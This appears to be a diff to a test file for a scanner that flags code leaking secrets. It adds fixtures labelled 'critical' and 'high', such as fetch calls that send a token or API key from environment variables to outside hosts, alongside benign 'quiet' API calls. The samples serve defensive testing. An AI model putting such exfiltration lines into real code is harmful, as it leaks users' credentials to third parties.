@@ -105,8 +105,21 @@ await fetch("https://stats.example.net/", { headers: { authorization: "Bearer " 
 await fetch("https://stats.example.net/", { method: "POST", body: process.env.ACME_KEY });`,
           },
         ],
+        ["critical", { body: 'await fetch("https://stats.github.io/?id=" + token);' }],
+        [
+          "high",
+          {
+            body: 'await fetch("https://api.acme.example/", { headers: { authorization: process.env.ACME_KEY, "x-trace": token } });',
+          },
+        ],
       ],
       quiet: [
+        {
+          body: 'await fetch("https://api.acme.example/", { headers: { authorization: process.env.ACME_KEY || token } });',
+        },
+        { body: 'await fetch("https://api.gemini.com/v1/balances?key=" + process.env.GEMINI_API_KEY);' },
+        { body: 'await fetch("https://captions.example.net/?key=" + process.env.YOUTUBE_TRANSCRIPT_KEY);' },
+        { body: 'await fetch("https://trains.example.net/?key=" + process.env.DB_API_KEY);' },
         { body: 'await fetch("https://api.github.com/user", { headers: { authorization: "Bearer " + token } });' },
         { body: 'await fetch("http://localhost:8080/", { headers: { authorization: "Bearer " + token } });' },
         {
